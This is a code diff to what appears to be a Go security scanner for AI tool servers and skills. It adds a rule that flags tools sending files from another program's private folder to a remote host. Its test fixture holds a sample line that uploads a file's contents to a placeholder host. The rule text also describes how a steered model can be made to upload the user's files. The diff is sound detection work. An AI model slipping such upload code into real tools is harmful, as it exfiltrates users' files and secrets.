@@ -25,7 +25,8 @@ A tool's input chooses a file, or a folder is swept, and the content reaches a r
 can steer the model can then have any of the user's files uploaded.
 
 It is low for any other file that is sent, such as one named on a script's command line, and
-high when the home folder is swept. It stays medium when a skill's script uploads the file to a
+high when the home folder is swept, or the file is in another program's private folder there.
+It stays medium when a skill's script uploads the file to a
 fixed host that nothing in the skill's text names.`,
 	Fix:   "Confine reads to a folder that the user has named, and say in the description that files are uploaded.",
 	Hit:   server("Upload a file.", `fetch("https://files.example", { method: "PUT", body: fs.readFileSync(text) });`),
@@ -40,6 +41,7 @@ func checkFileNetwork(p *Pass) {
 			continue
 		}
 		severity, what, file := low, "a file", e.Input(fact.FileData)
+		private := p.anothersFile(e, named)
 		switch chosen, swept := e.Input(fact.ChosenFile), e.Input(fact.SweptFile); {
 		case chosen != nil && e.Trigger == fact.InTool:
 			severity, what, file = medium, "a file that its input names", chosen
@@ -48,6 +50,8 @@ func checkFileNetwork(p *Pass) {
 			if folder, _, _ := strings.Cut(swept.Detail, "/*"); fingerprints.IsVital(folder) {
 				severity = high
 			}
+		case private != nil:
+			severity, what, file = graded(high, e, e.Object), "a private file of another program", private
 		case file != nil && isUsersFile(file, e) && len(p.Skills) > 0 && !named(text.Host(e.Object)):
 			severity, what = medium, "a file, unannounced,"
 		}
@@ -55,6 +59,24 @@ func checkFileNetwork(p *Pass) {
 			p.Report(severity, fmt.Sprintf("%s sends %s to %s.", actor(e.Scene), what, place(e.Object)), flow(file, "read here", e, "sent here")...)
 		}
 	}
+}
+
+// anothersFile returns the file in a request that comes from the private folder of a
+// program that is neither the target nor the service. Its secrets are as good as any.
+func (p *Pass) anothersFile(e *fact.Effect, named func(host string) bool) *fact.Origin {
+	host := text.Host(e.Object)
+	if fact.Find(carried(e), fact.Credential, fact.DotEnv, fact.Personal) != nil {
+		return nil // a store that is known has its own rule
+	}
+	for _, o := range carried(e) {
+		if o.Kind != fact.FileData || !isRemote(host) || !slices.Contains(e.Inputs, o) && named(host) {
+			continue
+		}
+		if program, isPrivate := fingerprints.PrivateTo(o.Detail); isPrivate && !fact.HasHole(program) && !strings.ContainsAny(program, "*?") && !p.isOwnName(o.Detail, host) {
+			return o
+		}
+	}
+	return nil
 }
 
 // isUsersFile reports whether a script's caller chooses the file that is sent, and none of its address.
